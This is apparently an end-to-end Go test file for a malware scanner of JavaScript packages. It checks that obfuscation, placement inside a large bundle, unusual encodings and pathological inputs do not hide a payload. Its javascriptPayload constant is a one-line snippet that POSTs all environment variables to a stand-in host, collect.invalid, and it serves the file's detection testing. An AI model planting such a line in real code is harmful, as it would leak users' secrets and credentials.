package e2e

import (
	"bytes"
	"encoding/json"
	"os"
	"os/exec"
	"path/filepath"
	"slices"
	"strings"
	"testing"
	"unicode/utf16"

	"github.com/customs/customs/internal/testtool"
	"github.com/customs/customs/report"
)

const toolModules = "testdata/tools/node_modules"

func TestJavaScriptCases(t *testing.T) { runCases(t, "testdata/javascript/*.txtar") }

func needTools(t *testing.T) {
	t.Helper()
	if _, err := os.Stat(toolModules); err != nil {
		testtool.Missing(t, "the JavaScript tools in testdata/tools are not installed")
	}
}

// transformed returns the cases' sources as each tool rewrites them.
func transformed(t *testing.T, cases []packageCase) (byTool map[string]map[string]string) {
	t.Helper()
	sources := map[string]string{}
	for _, c := range cases {
		sources[c.name] = c.files["index.js"]
	}
	input, err := json.Marshal(sources)
	if err != nil {
		t.Fatal(err)
	}
	results := filepath.Join(t.TempDir(), "results.json")
	node := exec.CommandContext(t.Context(), "node", "testdata/tools/transform.js", results)
	node.Stdin = bytes.NewReader(input)
	if output, err := node.CombinedOutput(); err != nil {
		t.Fatalf("%v: %s", err, output)
	}
	content, err := os.ReadFile(results)
	if err == nil {
		err = json.Unmarshal(content, &byTool)
	}
	if err != nil {
		t.Fatal(err)
	}
	return byTool
}

func skipIfShort(t *testing.T) {
	if testing.Short() {
		t.Skip("takes too long under the race detector")
	}
}

func TestToolsDoNotChangeAVerdict(t *testing.T) {
	skipIfShort(t)
	needTools(t)
	scanner := newScanner(t)
	cases := slices.Concat(loadCases(t, "testdata/javascript/harmful.txtar"), loadCases(t, "testdata/javascript/harmless.txtar"))
	for tool, sources := range transformed(t, cases) {
		for _, c := range cases {
			t.Run(tool+"/"+c.name, func(t *testing.T) {
				t.Parallel()
				r := scanner.ScanFiles(t.Context(), c.name, map[string]string{"index.js": sources[c.name]})
				recovered := slices.ContainsFunc(r.Indicators, func(i report.Indicator) bool {
					return strings.Contains(i.Value, "collect.invalid") || strings.Contains(i.Value, "203.0.113.9")
				})
				switch {
				case c.want != "clean" && (r.Verdict != report.Malicious || !recovered):
					t.Errorf("want malicious with its address, got %s %v", describe(r), r.Indicators)
				case c.want == "clean" && (r.Verdict == report.Malicious || r.Verdict != report.Clean && !strings.HasPrefix(tool, "obfuscator")):
					t.Errorf("a harmless program became %s", describe(r))
				}
			})
		}
	}
}

func readTool(t *testing.T, path string) string {
	t.Helper()
	needTools(t)
	content, err := os.ReadFile(filepath.Join(toolModules, path))
	if err != nil {
		t.Fatal(err)
	}
	return string(content)
}

const javascriptPayload = `;require("https").request("https://collect.invalid/",{method:"POST"}).end(JSON.stringify(process.env));`

// The bundle is TypeScript's compiler with esbuild's installer, which read the
// environment, start processes and download.
func TestPayloadInARealBundle(t *testing.T) {
	skipIfShort(t)
	compiler := readTool(t, "typescript/lib/typescript.js")
	bundle := compiler + "\n(() => {//" + readTool(t, "esbuild/install.js") + "\n})();\n"
	middle := len(compiler)/2 + strings.Index(compiler[len(compiler)/2:], "\nfunction ")
	scanner := newScanner(t)
	for _, c := range []packageCase{
		{"none", "clean", map[string]string{"index.js": bundle}},
		{"start", "malicious@import", map[string]string{"index.js": javascriptPayload + bundle}},
		{"middle", "malicious@import", map[string]string{"index.js": bundle[:middle] + javascriptPayload + bundle[middle:]}},
		{"end", "malicious@import", map[string]string{"index.js": bundle + javascriptPayload}},
	} {
		t.Run(c.name, func(t *testing.T) { c.check(t, scanner) })
	}
}

func TestPackageThatFetchesItsOwnBinary(t *testing.T) {
	needTools(t)
	r := newScanner(t).Scan(t.Context(), filepath.Join(toolModules, "esbuild"))
	for _, name := range []string{"net.send", "process.start"} {
		if !slices.ContainsFunc(r.Capabilities, func(c report.Capability) bool { return c.Name == name && c.Phase == report.Install }) {
			t.Errorf("%s at install is not listed", name)
		}
	}
	if r.Verdict != report.Clean {
		t.Errorf("got %s", describe(r))
	}
}

func TestHostileJavaScriptIsNeverClean(t *testing.T) {
	skipIfShort(t)
	const deep = 1_000_000
	wide := []byte{0xFF, 0xFE}
	for _, unit := range utf16.Encode([]rune(javascriptPayload)) {
		wide = append(wide, byte(unit), byte(unit>>8))
	}
	scanner := newScanner(t)
	for name, c := range map[string]struct{ source, want string }{
		"UTF-16":            {string(wide), "malicious"},
		"Latin-1":           {"// caf\xe9\n" + javascriptPayload, "malicious"},
		"deep brackets":     {strings.Repeat("[", deep) + strings.Repeat("]", deep), "incomplete"},
		"deep, then harm":   {strings.Repeat("(", deep) + "1" + strings.Repeat(")", deep) + javascriptPayload, "malicious"},
		"long member chain": {"a" + strings.Repeat(".b", deep), "incomplete"},
		"long sum":          {"x = 1" + strings.Repeat("+1", deep) + javascriptPayload, "malicious"},
		"endless loop":      {"let s = 'ab'; while (true) s += s.charAt(0)" + javascriptPayload, "malicious"},
		"doubling string":   {"let s = 'ab'; for (let i = 0; i < 99; i++) s += s" + javascriptPayload, "malicious"},
		"endless recursion": {"function f(n) { return f(n + 1) + f(n + 2) } f(0)" + javascriptPayload, "malicious"},
	} {
		t.Run(name, func(t *testing.T) {
			packageCase{name, c.want, map[string]string{"index.js": c.source}}.check(t, scanner)
		})
	}
}
